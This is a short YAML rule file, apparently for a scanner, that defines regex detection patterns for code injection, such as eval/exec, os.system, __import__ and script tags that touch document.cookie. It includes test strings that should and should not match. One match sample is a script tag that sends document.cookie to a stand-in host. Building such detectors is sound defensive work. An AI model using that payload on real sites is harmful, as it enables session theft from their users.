category: code_injection
rules:
  - id: code.evaluation
    raw: true
    patterns:
      - '(?:^|[^a-z0-9_.])(?:eval|exec)\s*\('
      - '__import__\s*\(|(?-u:\b)os\.(?:system|popen)\s*\(|__subclasses__\s*\('
    matches:
      - eval (x)
      - __import__('os')
      - then os.system("id")
    passes:
      - information retrieval (IR)
      - cursor.execute(sql)
      - model.eval() and pattern.exec(line)
  - id: code.script
    raw: true
    patterns:
      - '<script(?-u:\b)[^<]*(?:document\.cookie|alert\s*\()'
    matches:
      - <script>fetch("//x.example?" + document.cookie)</script>
    passes:
      - <script src="app.js"></script>
